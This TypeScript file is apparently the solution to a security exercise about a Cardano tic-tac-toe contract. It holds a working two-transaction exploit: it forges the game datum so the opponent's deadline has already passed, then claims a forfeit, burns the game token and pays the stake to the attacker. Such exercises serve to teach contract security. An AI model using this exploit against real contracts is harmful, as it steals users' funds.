import { Constr, Data, paymentCredentialOf } from "@lucid-evolution/lucid";
import type { CardanoScene } from "../../packages/exercises/src/attacks/cardano.ts";

/** The places of some fields in a started game's datum. */
const [DEADLINE, TURN, CROSSES] = [4, 5, 6];
const BURN = Data.to(new Constr(1, []));

export async function attack(scene: CardanoScene): Promise<void> {
  const { lucid, attacker, scripts, tokens, now, send } = scene;
  const [token] = tokens;
  const game = await lucid.utxoByUnit(token);

  const next = Data.from<Constr<Data>>(game.datum ?? "");
  next.fields[DEADLINE] = BigInt(now()); // The victim's time is over before it starts.
  next.fields[TURN] = 1n;
  next.fields[CROSSES] = 0b000_010_000n;

  await send(
    lucid
      .newTx()
      .readFrom(scripts)
      .collectFrom([game], Data.to(new Constr(0, [1n, 1n]))) // Move { row, col }
      .pay.ToContract(game.address, { kind: "inline", value: Data.to(next) }, game.assets)
      .addSigner(attacker)
      .validFrom(now() * 1000)
      .validTo((now() + 1) * 1000),
  );

  // The move spent the old output, so the token is in a new one.
  const expired = await lucid.utxoByUnit(token);
  const forfeited = new Constr(2, [paymentCredentialOf(attacker).hash, 0b000_010_000n, 0n]);
  const tag = Data.to(new Constr(0, [expired.txHash, BigInt(expired.outputIndex)]));
  await send(
    lucid
      .newTx()
      .readFrom(scripts)
      .collectFrom([expired], Data.to(new Constr(2, [new Constr(2, []), forfeited])))
      .mintAssets({ [token]: -1n }, BURN)
      .pay.ToAddressWithData(attacker, { kind: "inline", value: tag }, { lovelace: 200_000_000n })
      .addSigner(attacker)
      .validFrom(now() * 1000),
  );
}
